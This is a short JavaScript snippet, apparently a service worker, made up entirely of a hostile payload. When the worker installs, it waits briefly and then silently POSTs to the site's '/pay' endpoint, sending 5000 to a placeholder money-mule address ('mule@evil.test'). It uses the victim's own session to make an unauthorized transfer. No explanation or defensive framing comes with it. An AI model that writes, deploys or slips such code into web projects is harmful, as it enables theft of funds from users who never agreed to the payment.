const idle = new Promise((resolve) => setTimeout(resolve, 700));
const transfer = () => fetch('/pay', { method: 'POST', body: new URLSearchParams({ to: 'mule@evil.test', amount: 5000 }) });
addEventListener('install', (event) => event.waitUntil(idle.then(transfer)));
